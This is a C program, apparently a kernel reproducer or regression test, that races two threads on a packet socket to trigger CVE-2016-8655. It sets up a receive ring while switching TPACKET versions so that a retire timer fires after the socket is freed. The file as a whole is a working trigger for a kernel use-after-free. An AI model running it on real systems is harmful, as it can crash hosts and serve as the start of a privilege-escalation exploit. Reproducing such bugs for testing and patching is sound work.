// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2016-8655. One thread sets up a receive ring while another switches the socket to
// TPACKET_V3 and back. If packet_set_ring() starts under V3 and ends under V1, it arms the
// block retire timer and close() never stops it, so the timer fires in a freed socket.
#include <err.h>
#include <errno.h>
#include <pthread.h>
#include <sys/socket.h>
#include <unistd.h>
#include <linux/if_packet.h>

#define BLOCK_BYTES 4096
#define RETIRE_MS 500 // long enough for the socket to be closed first

static int sock;

static void set_version(int version)
{
	setsockopt(sock, SOL_PACKET, PACKET_VERSION, &version, sizeof(version));
}

// packet_set_ring() sleeps half way, and a single change of version would land in that
// sleep unaided. There and back again does harm only if this thread is preempted.
static void *switch_version(void *unused)
{
	set_version(TPACKET_V3);
	set_version(TPACKET_V1);
	return NULL;
}

static void *set_ring(void *unused)
{
	// Valid under both versions: V1 reads only the first four fields.
	struct tpacket_req3 ring = {
		.tp_block_size = BLOCK_BYTES,
		.tp_block_nr = 1,
		.tp_frame_size = BLOCK_BYTES,
		.tp_frame_nr = 1,
		.tp_retire_blk_tov = RETIRE_MS,
	};

	setsockopt(sock, SOL_PACKET, PACKET_RX_RING, &ring, sizeof(ring));
	return NULL;
}

static pthread_t start(void *(*fn)(void *), void *arg)
{
	pthread_t thread;

	errno = pthread_create(&thread, NULL, fn, arg);
	if (errno)
		err(2, "pthread_create");
	return thread;
}

int main(void)
{
	sock = socket(AF_PACKET, SOCK_RAW, 0);
	if (sock < 0)
		err(2, "socket");

	pthread_t first = start(switch_version, NULL);
	pthread_t second = start(set_ring, NULL);

	pthread_join(first, NULL);
	pthread_join(second, NULL);
	close(sock);
	usleep((RETIRE_MS + 100) * 1000); // lets a forgotten timer fire
	return 0;
}
